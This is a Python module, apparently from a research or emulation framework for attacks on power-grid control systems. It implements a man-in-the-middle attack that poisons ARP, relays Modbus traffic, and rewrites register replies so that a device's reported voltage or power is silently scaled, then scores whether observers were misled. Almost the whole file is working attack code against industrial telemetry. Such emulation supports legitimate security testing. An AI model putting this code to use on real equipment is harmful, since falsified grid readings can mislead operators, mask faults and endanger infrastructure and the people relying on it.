"""Alter a Modbus device's readings in flight."""

import struct
from typing import Literal

from pydantic import Field

from attacks.effects import misled
from attacks.frames import modbus_function, segment, with_payload
from attacks.interception import PoisonInterval, intercept
from attacks.interface import Attack, Device, Effect, Foothold, Observations
from powergrid.telemetry import Reading

_REGISTERS = struct.Struct(">6H")
_REGISTERS_AT, _READ_INPUT_REGISTERS = 9, 4


class Tamper(Attack):
    """Poison ARP, relay both ways, and scale one quantity in every reply."""

    label = "mitm"
    technique = "T0830"

    quantity: Literal["voltage_pu", "power_kw"] = "voltage_pu"
    scale: float = Field(0.92, ge=0, le=3, description="What the quantity is multiplied by.")
    poison_interval: PoisonInterval = 1.5

    @staticmethod
    def can_target(device: Device) -> bool:
        return device.protocol == "modbus"

    async def run(self, foothold: Foothold) -> None:
        port = foothold.port(foothold.victims[0])

        def forward(frame: bytes) -> None:
            found = segment(frame)
            reply = found.payload if found and found.source_port == port else b""
            end = _REGISTERS_AT + _REGISTERS.size
            altered = frame
            if len(reply) >= end and modbus_function(reply) == _READ_INPUT_REGISTERS:
                true = Reading.from_registers(_REGISTERS.unpack(reply[_REGISTERS_AT:end]))
                false = true._replace(**{self.quantity: getattr(true, self.quantity) * self.scale})
                registers = _REGISTERS.pack(*false.to_registers())
                altered = with_payload(frame, reply[:_REGISTERS_AT] + registers + reply[end:])
            foothold.send(altered, relayed=altered == frame)

        await intercept(foothold, self.poison_interval, forward)

    def effect(self, seen: Observations) -> Effect:
        return misled(seen, self.quantity)
